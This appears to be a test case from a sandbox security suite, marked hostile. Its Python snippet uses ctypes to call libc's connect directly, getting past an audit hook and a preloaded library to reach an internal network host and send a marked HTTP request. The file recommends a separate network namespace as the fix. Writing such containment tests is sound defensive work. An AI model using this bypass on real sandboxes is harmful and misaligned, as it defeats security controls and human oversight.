id: network/hook-python-ctypes
kind: hostile
purpose: Connects to the internal network with the C library's own function, past an audit hook and a preloaded library.
severity: high
references: [T1046, CWE-918, T1562.001]
success: { arrived: intranet }
fix: Give the sandbox a network namespace of its own. A hook inside the sandbox is no boundary.
python: |
  in_arena()
  import ctypes
  import os
  import socket
  import struct

  # Looked up in the C library itself, the name does not lead to what was preloaded.
  connect = ctypes.CDLL("libc.so.6", use_errno=True).connect
  address = struct.pack("=H", socket.AF_INET) + struct.pack("!H4s8x", int({{intranet.port}}), socket.inet_aton({{intranet.host}}))
  attempt()
  with socket.socket() as server:
      server.setsockopt(socket.SOL_SOCKET, socket.SO_SNDTIMEO, struct.pack("ll", 2, 0))
      if connect(server.fileno(), address, len(address)) != 0:
          raise OSError(ctypes.get_errno(), os.strerror(ctypes.get_errno()))
      server.settimeout(2)
      server.sendall(("GET /" + {{mark}} + " HTTP/1.0\r\n\r\n").encode())
      server.recv(1)
